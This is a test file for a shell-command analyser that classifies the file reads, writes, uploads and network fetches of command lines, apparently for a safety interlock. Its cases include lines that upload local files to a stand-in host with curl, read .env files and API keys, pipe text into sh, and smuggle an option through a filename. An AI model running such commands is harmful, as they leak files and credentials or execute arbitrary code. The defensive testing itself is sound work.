import fc from 'fast-check'
import { expect, test } from 'vitest'
import { InterlockError } from '../../base/errors.js'
import { analyse } from './analyse.js'
import { literalsOf } from './search-commands.js'

const machine = {
  home: '/home/me',
  isFolder: (path) => path === '/p/src',
  namesIn: (folder) => ({ '/p/': ['.env', 'a.ts', 'b.ts', 'src'], '/p/src/': ['c.ts'] })[folder] ?? [],
  remoteUrls: (_, remote) =>
    ({ origin: ['git@host.example:a/b'], fork: ['https://far.example/b'] })[remote] ?? [],
  trackedFiles: () => ['a.ts', 'src/c.ts'],
  looseSettings: () => [],
  defaultRemotes: () => ['origin'],
}

/** Only what the line does. */
function footprintOf(line) {
  const { mentions, searches, ...footprint } = analyse(line, '/p', machine)
  const entries = Object.entries(footprint).map(([name, value]) => [
    name,
    value instanceof Set ? [...value] : value,
  ])
  return Object.fromEntries(entries.filter(([, value]) => value === true || value.length > 0))
}

const CASES = [
  ['cat *.ts src/*.ts "*.md" .e?v', { reads: ['/p/a.ts', '/p/b.ts', '/p/src/c.ts', '/p/*.md', '/p/.env'] }],
  ['c\\at "$HOME"/x ~/y {m,n}.md', { reads: ['/home/me/x', '/home/me/y', '/p/m.md', '/p/n.md'] }],
  ['sort < a > b 2>&1 2>/dev/null', { reads: ['/p/a'], writes: ['/p/b'] }],
  ['cd /q && touch a', { writes: ['/q/a'] }],
  ['cd /q; touch a', { writes: ['/p/a', '/q/a'] }],
  ['true || cd /q && touch a', { writes: ['/p/a', '/q/a'] }],
  ['(cd /q); touch a', { writes: ['/p/a'] }],
  ['cat <<END\n$(cat a)\nEND', { reads: ['/p/a'] }],
  ["cat <<'END'\n$(cat a)\nEND", {}],
  ['echo `cat a` <(cat b)', { reads: ['/p/a', '/p/b'] }],
  ["sed -i '' -e 's/a/b/g; 3d' x", { reads: ['/p/x'], writes: ['/p/x'] }],
  ['cp a src', { reads: ['/p/a'], writes: ['/p/src/a'], takesWhole: ['/p/a', '/p/src/a'] }],
  ['curl -sF f=@a far.example', { reads: ['/p/a'], urls: ['far.example'], fetches: true, uploads: true }],
  ['git ls-files | xargs cat | head', { reads: ['/p/a.ts', '/p/src/c.ts'] }],
  ['git push', { origins: ['git@host.example:a/b'], folders: ['/p'], uploads: true }],
  ['git -C /q pull fork', { urls: ['https://far.example/b'], folders: ['/q'], fetches: true }],
  ['git commit -m "$(date)"', { folders: ['/p'] }],
  ['git show HEAD:.env', { reads: ['/p/.', '/p/.env'] }],
  ['gh issue view 1 -R x/y', { urls: ['github.com/x/y'], fetches: true }],
  ['echo "$API_KEY"', { readsEnvironment: true }],
  ['timeout 5 env CI=1 npm test', { unknown: ['npm test'], folders: ['/p'] }],
]

test.each(CASES)('%s', (line, footprint) => expect(footprintOf(line)).toEqual(footprint))

const UNKNOWN = [
  ...['echo a | xargs wc', 'git add a; git ls-files | xargs wc', 'touch ./--files0-from=a; wc *'],
  ...[
    'cat $X',
    '$X a',
    './cat a',
    'cat ~other/a',
    'cat **/a',
    'echo a > "$X"',
    'xargs cat',
    'echo a | sh',
    'sudo ls',
  ],
  ...[
    "sed 's/a/b/e'",
    "sed 'w out'",
    "sed 's/[/]/g;p/e'",
    'awk \'{ print > "out" }\'',
    'sort --compress-program=x',
  ],
  ...[
    'find . -fprint x',
    'rg --pre x a',
    'git -c core.pager=x log',
    'git diff --out=x',
    'git rebase -x y',
    'git foo',
  ],
  ...[
    'git commit -m $X',
    'git push nowhere',
    'curl -K x far.example',
    'curl -d "$(cat a)" far.example',
    'gh gist create',
  ],
  ...[
    'GIT_SSH=x git fetch',
    'export PATH=.',
    'ls() { :; }',
    'echo $((x))',
    'echo $' + '{x@P}',
    'printf -v PATH .',
  ],
  ...['while :; do cd ..; done', 'ssh -o ProxyCommand=x far.example', 'cd -', 'for PATH in .; do ls; done'],
]

test.each(UNKNOWN)('%s is unknown', (line) => expect(footprintOf(line).unknown).toBeDefined())

test.each(['echo "a', 'echo $(if)', 'bash -c "echo \'"', 'ls\0', `${'( '.repeat(500)}ls${' )'.repeat(500)}`])(
  'refuses what it cannot parse (%#)',
  (line) => expect(() => footprintOf(line)).toThrow(InterlockError),
)

const LINES = [...CASES.map(([line]) => line), ...UNKNOWN]

test('any text is analysed or refused with a reason', () => {
  const pieces = [
    ...LINES.flatMap((line) => line.split(' ')),
    ...'\'"`()[]{}<>|&;$\\*#\n',
    '$(',
    ' ',
    ' ',
    ' ',
  ]
  const lines = fc
    .array(fc.constantFrom(...pieces), { maxLength: 12 })
    .chain((words) => fc.constantFrom(words.join(''), words.join(' ')))
  const isHandled = (line) => {
    try {
      return analyse(line, '/p', machine) !== undefined
    } catch (error) {
      return error instanceof InterlockError
    }
  }
  fc.assert(fc.property(fc.oneof(lines, fc.string()), isHandled), { seed: 1, numRuns: 5000 })
})

test('wrapping a line never makes it safer', () => {
  const quote = (line) => `'${line.replaceAll("'", "'\\''")}'`
  const wrappers = [
    (line) => `( ${line}\n)`,
    (line) => `{ ${line}\n} | cat`,
    (line) => `echo "$( ${line}\n)"`,
    (line) => `cat <( ${line}\n)`,
    (line) => `if true; then ${line}\nfi`,
    (line) => `case a in a) ${line}\n;; esac`,
    (line) => `for i in 1; do ${line}\ndone`,
    (line) => `x=$( ${line}\n) true`,
    (line) => `eval ${quote(line)}`,
    ...['', 'sudo', 'env CI=1', 'timeout 5', 'nohup', 'xargs -n1'].map(
      (prefix) => (line) => `${prefix} bash -c ${quote(line)}`,
    ),
  ]
  const wrappings = fc.array(fc.constantFrom(...wrappers), { minLength: 1, maxLength: 3 })
  const property = fc.property(fc.constantFrom(...LINES), wrappings, (line, wraps) => {
    const wrapped = footprintOf(wraps.reduce((inner, wrap) => wrap(inner), line))
    for (const [name, value] of Object.entries(footprintOf(line)))
      expect(wrapped[name]).toEqual(value === true ? true : expect.arrayContaining(value))
  })
  fc.assert(property, { seed: 1, numRuns: 1500 })
})

test('whatever a pattern matches holds one of its literals', () => {
  const pieces = ['aaa', 'bbb', 'a', 'b', '|', '(', ')', '?', '*', '+', '{0,2}', '[ab]', '.', '\\w', '^']
  const patterns = fc.array(fc.constantFrom(...pieces), { maxLength: 6 }).map((each) => each.join(''))
  const property = fc.property(patterns, fc.stringMatching(/^[ab]{0,6}$/), (pattern, text) => {
    const literals = literalsOf(pattern)
    let matches = false
    try {
      matches = new RegExp(pattern).test(text)
    } catch {
      // A pattern that is no regular expression matches nothing.
    }
    return !literals || !matches || literals.some((literal) => text.includes(literal))
  })
  fc.assert(property, { seed: 1, numRuns: 10_000 })
  expect(literalsOf('TODO\\|cart\\(')).toEqual(['TODO', 'cart'])
})
